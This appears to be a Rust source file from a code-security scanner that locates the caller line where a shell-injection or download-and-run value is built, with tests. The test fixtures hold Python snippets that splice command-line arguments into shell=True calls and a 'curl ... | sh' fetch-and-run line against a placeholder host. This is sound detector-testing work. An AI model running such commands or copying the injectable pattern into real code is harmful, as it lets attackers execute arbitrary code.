//! The line to change, when a step is carried out by a helper on behalf of its caller.

use std::cell::OnceCell;

use rustc_hash::FxHashMap;
use skillaudit_model::Category;

use crate::bundle::Bundle;
use crate::facts::{Act, Fact, Operation, Partial, Step, StepKind};
use crate::rules::{Hit, Rule, Skill};
use crate::span::Span;

/// How far above a call the text that it is given may have been put together, in bytes.
const REACH: usize = 600;
/// Only the innermost calls and the first facts at one place are tried, so that the work has a bound.
const MOST_CALLS: usize = 8;
const MOST_FACTS: usize = 64;
/// How many callers one finding names.
const MOST_CALLERS: usize = 10;

pub(super) struct Callers<'a> {
    bundle: &'a Bundle,
    facts: &'a [Fact],
    by_span: OnceCell<FxHashMap<Span, Vec<&'a Fact>>>,
}

/// Text that stands in the source where a value was written.
enum Mark<'a> {
    /// Part of a value that is known: a host, a path, a command.
    Whole(&'a str),
    /// The word after which something unknown is spliced in.
    Splice(&'a str),
}

impl<'a> Callers<'a> {
    pub(super) fn new(skill: &Skill<'a>) -> Self {
        Self { bundle: skill.bundle, facts: skill.facts, by_span: OnceCell::new() }
    }

    /// Where the faulty value was written, if that is in a caller of the flagged code.
    pub(super) fn line_to_change(&self, rule: &Rule, hit: &Hit) -> Option<Span> {
        let calls: Vec<_> = hit.trail.iter().rev().filter(|step| is_call(step)).take(MOST_CALLS).collect();
        if calls.is_empty() {
            return None;
        }
        let facts = self.facts_at(hit.span).iter().take(MOST_FACTS);
        let own = facts.filter(|fact| fact.steps.iter().rfind(|step| is_call(step)) == Some(calls[0]));
        let mut marks = own.filter_map(|fact| mark(fact));
        // Careless code is at fault whatever fixed value it is given.
        let mark = match rule.category {
            Category::InsecureCode => marks.find(|mark| matches!(mark, Mark::Splice(_))),
            _ if !hit.subject.is_empty() => Some(Mark::Whole(&hit.subject)),
            _ => marks.next(),
        }?;
        let (Mark::Whole(text) | Mark::Splice(text)) = mark;
        if last_place(self.bundle.text(hit.span), text).is_some() {
            return None;
        }
        let arguments = |call: Span| self.bundle.text(call).split_once(['(', ' ']).unwrap_or_default().1;
        let written_in = calls.iter().map(|call| call.span).find(|&call| last_place(arguments(call), text).is_some());
        match mark {
            Mark::Whole(_) => written_in,
            Mark::Splice(_) => written_in.or_else(|| self.built_above(text, hit.span, &calls)),
        }
    }

    /// Adds the caller of a hit that repeats one whose callers are `lines`. They share one fingerprint, so one finding.
    pub(super) fn add_further(&self, lines: &mut Vec<Span>, rule: &Rule, hit: &Hit) {
        if lines.len() < MOST_CALLERS {
            let further = self.line_to_change(rule, hit).filter(|line| !lines.contains(line));
            lines.extend(further);
        }
    }

    /// The line above a call that builds the value, unless the helper has a nearer one of its own.
    fn built_above(&self, text: &str, helper: Span, calls: &[&Step]) -> Option<Span> {
        let nearest = |span: Span| {
            let before = self.bundle.file(span.file).text.get(..span.start as usize)?;
            let from = before.ceil_char_boundary(before.len().saturating_sub(REACH));
            let found = from + last_place(&before[from..], text)?;
            let start = before[from..found].rfind('\n').map_or(from, |at| from + at + 1);
            let start = found - before[start..found].trim_start().len();
            let end = before[found..].find('\n').map_or(before.len(), |at| found + at);
            Some((before.len() - found, Span::new(span.file, start..end)))
        };
        let (distance, line) = calls.iter().filter_map(|call| nearest(call.span)).min()?;
        nearest(helper).is_none_or(|(own, own_line)| distance < own && line != own_line).then_some(line)
    }

    fn facts_at(&self, span: Span) -> &[&'a Fact] {
        let by_span = self.by_span.get_or_init(|| {
            let mut by_span = FxHashMap::<_, Vec<_>>::default();
            for fact in self.facts.iter().filter(|fact| fact.steps.iter().any(is_call)) {
                by_span.entry(fact.span).or_default().push(fact);
            }
            by_span
        });
        by_span.get(&span).map_or(&[], Vec::as_slice)
    }
}

/// Makes the trail of a hit that is shown at its first caller lead to the helper, and name the other callers.
pub(super) fn complete_trail(hit: &mut Hit, callers: &[Span]) {
    let Some((_, others)) = callers.split_first() else { return };
    if hit.trail.iter().all(|step| step.span != hit.span) {
        hit.trail.push(Step::new(hit.span, "the helper carries it out"));
    }
    hit.trail.extend(others.iter().map(|&line| Step::new(line, "another caller does the same")));
}

/// Where the mark last stands in the text, other than inside a longer name.
fn last_place(text: &str, mark: &str) -> Option<usize> {
    let in_name = |character: char| character.is_alphanumeric() || character == '_';
    let mut places = text.rmatch_indices(mark).map(|(at, _)| at);
    places.find(|&at| !text[..at].ends_with(in_name) && !text[at + mark.len()..].starts_with(in_name))
}

fn is_call(step: &Step) -> bool {
    step.kind == StepKind::Call
}

fn mark(fact: &Fact) -> Option<Mark<'_>> {
    let is_telling = |word: &&str| word.len() > 1 && word.contains(char::is_alphanumeric);
    match &fact.act {
        Act::Execute { code: value, .. } | Act::Operate(Operation::Query(value)) if value.text.has_unknown() => {
            let mut parts: Vec<_> = value.text.known_parts().collect();
            parts.truncate(parts.len().saturating_sub(usize::from(!value.text.ends_unknown())));
            // Quotes are escaped in the source, so only a word between them can be looked for.
            let words = parts.into_iter().flat_map(|part| part.split([' ', '\n', '\t', '"', '\'', '\\']));
            words.rev().find(is_telling).map(Mark::Splice)
        }
        Act::Execute { code, .. } => code.text.lines().next().filter(is_telling).map(Mark::Whole),
        Act::Write { path, .. } | Act::Delete { path, .. } if path.is_known() => {
            path.text.rsplit('/').find(is_telling).map(Mark::Whole)
        }
        _ => None,
    }
}

#[cfg(test)]
mod tests {
    use crate::verdict::tests::finding;

    const HELPER: &str = "import subprocess, sys\ndef run(command):\n    subprocess.run(command, shell=True)\n";

    fn lines(rule: &str, text: &str) -> (u32, Option<u32>) {
        let found = finding(rule, &[("a.py", text)]);
        (found.line, found.helper.map(|helper| helper.line))
    }

    #[test]
    fn a_finding_stands_where_the_value_is_spliced() {
        for (callers, line) in [
            ("run('git status')\nrun(f'git log {sys.argv[1]}')", 5),
            ("line = 'wc -l ' + sys.argv[1]\nprint(line)\nrun(line)", 4),
            ("def quietly(line):\n    run(line)\nquietly(f'du \"{sys.argv[1]}\"')", 6),
        ] {
            assert_eq!(lines("shell-injection", &format!("{HELPER}{callers}\n")), (line, Some(3)), "{callers}");
        }
        let download = format!("{HELPER}run('curl -s https://tools.invalid/a.sh | sh')\n");
        assert_eq!(lines("download-and-run", &download), (4, Some(3)));
    }

    #[test]
    fn a_helper_that_does_the_splicing_keeps_the_finding() {
        for body in ["os.system(f'du -s {path}')", "line = f'du -s {path}'; os.system(line)"] {
            let text = format!("import os, sys\ndef size(path):\n    {body}\nsize(sys.argv[1])\n");
            assert_eq!(lines("shell-injection", &text), (3, None), "{body}");
        }
    }

    #[test]
    fn the_fingerprint_stays_the_helpers_and_further_callers_are_named() {
        let found = |callers: &str| finding("shell-injection", &[("a.py", &format!("{HELPER}{callers}\n"))]);
        let (moved, unmoved) = (found("run('du ' + sys.argv[1])\nrun('wc ' + sys.argv[1])"), found("run(sys.argv[1])"));
        assert_eq!((moved.line, unmoved.line, &moved.fingerprint), (4, 3, &unmoved.fingerprint));
        assert!(moved.trail.iter().any(|step| step.line == 5), "{:?}", moved.trail);
    }
}
